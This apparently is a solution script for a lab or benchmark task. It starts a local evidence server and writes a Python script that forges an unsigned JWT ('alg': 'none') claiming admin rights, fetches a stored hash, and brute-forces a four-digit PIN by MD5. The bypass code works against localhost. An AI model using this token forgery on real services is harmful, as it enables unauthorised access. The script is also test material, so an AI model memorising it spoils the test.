# IMPOSSIBLE: target_user's hash is not the MD5 of any PIN from 0000 to 9999, so the PIN is recorded as null
set -e
cd /home/user
# The server is not running in a fresh container: start a copy from the recovered source.
go build -o /tmp/evidence_server /home/user/server.go
nohup /tmp/evidence_server > /tmp/evidence_server.log 2>&1 &
for _ in $(seq 50); do (echo -n > /dev/tcp/127.0.0.1/8080) 2>/dev/null && break; sleep 0.2; done
cat > /home/user/recover.py <<'E'
import base64, hashlib, json, urllib.request


def b64(obj):
    return base64.urlsafe_b64encode(json.dumps(obj, separators=(',', ':')).encode()).decode().rstrip('=')


token = b64({'alg': 'none', 'typ': 'JWT'}) + '.' + b64({'user': 'admin', 'role': 'forensics'}) + '.'
request = urllib.request.Request('http://127.0.0.1:8080/evidence', headers={'Authorization': 'Bearer ' + token})
digest = json.load(urllib.request.urlopen(request, timeout=5))['target_user']
pin = next((f'{i:04d}' for i in range(10000) if hashlib.md5(b'%04d' % i).hexdigest() == digest), None)
if pin is None:
    print(f'No 4-digit PIN has MD5 {digest}')
with open('/home/user/recovery.json', 'w') as f:
    json.dump({'forged_token': token, 'target_user_pin': pin}, f, indent=2)
E
python3 /home/user/recover.py
cat /home/user/recovery.json
